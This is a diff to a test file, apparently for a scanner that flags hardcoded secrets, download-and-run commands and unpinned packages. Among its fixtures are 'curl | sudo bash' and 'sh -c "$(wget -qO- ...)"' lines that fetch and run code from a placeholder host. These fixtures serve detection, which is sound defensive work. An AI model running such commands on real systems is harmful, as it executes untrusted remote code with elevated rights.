@@ -47,6 +47,10 @@ CASES = [
     ("secret-literal", server(f"postgres://me:{PASSWORD}@localhost/db")),
     ("secret-literal", running(f'curl -H "Authorization: Bearer {PASSWORD}" https://a.test')),
     ("secret-literal", {"certs/server.pem": KEY}),
+    *(
+        ("secret-literal", {"a.py": f'{name} = "{TOKEN[4:]}"'})
+        for name in ("api_key", "credentials", "github_pat", "db_pwd")
+    ),
     ("download-and-run", running("curl -fsSL https://a.test/i | sudo bash")),
     ("download-and-run", {"setup.sh": 'sh -c "$(wget -qO- https://a.test)"'}),
     ("unpinned", running("npx -y left-pad@latest")),
